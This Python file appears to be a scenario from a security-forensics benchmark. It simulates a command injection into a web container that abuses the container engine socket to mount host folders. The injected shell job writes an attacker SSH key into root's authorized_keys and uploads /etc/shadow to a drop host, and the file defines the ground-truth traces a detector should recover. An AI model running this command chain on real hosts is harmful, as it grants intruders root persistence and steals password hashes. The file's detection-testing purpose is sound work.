"""A command injected into a container has the engine start another with the host's folders, and adds a key there."""

import json

from bench.stories.guest.containers import ENGINE, ENGINE_FOLDER, ENGINE_SOCKET, start_engine
from bench.stories.guest.daemons import start_cron, start_syslog
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import SERVER, Site
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

KEYS = "/root/.ssh/authorized_keys"


def play(stage: Stage) -> Truth:
    site = Site(stage, "web1")
    start_syslog(stage, "web1")
    start_engine(stage, "web1")
    start_cron(stage, "web1", f"""curl -s --unix-socket {ENGINE_SOCKET} -d '{{"Cmd": ["date"]}}' http://engine/run""")
    site.start_in_container(uid=0, volumes={ENGINE_FOLDER: ENGINE_FOLDER})
    intruder, source, drop = stage.address(), stage.address(), stage.address()
    stage.world.files["k"] = b"ssh-ed25519 not-a-real-key\n"
    job = f"wget -q -O /host{KEYS} http://{source}/k; curl -s -T /host/etc/shadow http://{drop}/"
    order = json.dumps({"Cmd": ["sh", "-c", job], "Binds": ["/root:/host/root", "/etc:/host/etc"]})

    with stage.recording("web1"):
        site.await_visits(150, 250)
        site.calm_down()
        site.inject(intruder, f"ls -l {ENGINE_FOLDER}")
        attack = site.inject(intruder, f"curl -s --unix-socket {ENGINE_SOCKET} -d '{order}' http://engine/run")
        stage.world.await_requests(drop)
        site.await_visits(30, 60)

    roles = {
        "attack": attack.connection,
        "server": SERVER,
        "shell": process("dash", "*Binds*"),
        "client": process("curl", "*Binds*"),
        "engine": ENGINE,
        "job": process("dash", "sh -c wget *"),
        "source": connection(source),
        "wget": process("wget"),
        "keys": file(f"*{KEYS}"),
        "hashes": file("*/etc/shadow"),
        "curl": process("curl", "* -T *"),
        "drop": connection(drop),
    }
    pivot = [*chain("attack", "server", "shell", "client", "engine"), Step("engine", "job", ("crun", "exe*"))]
    key, theft = chain("job", "wget", "keys"), chain("job", "curl", "drop")
    return Truth(
        roles,
        [
            Trace(
                "backward", f"ip:{drop}", [*pivot, *theft, Step("hashes", "curl")], entry=("attack",), fallback="curl"
            ),
            Trace(
                "backward", f"file:{KEYS}", [*pivot, *key, Step("source", "wget")], entry=("attack",), fallback="wget"
            ),
            Trace("forward", f"ip:{intruder}", [*pivot, *key, *theft], fallback="shell", cleans_up=True),
        ],
        leftovers=("keys",),
        by_products=("/var/lib/containers/*", "*/.wget-hsts"),
    )
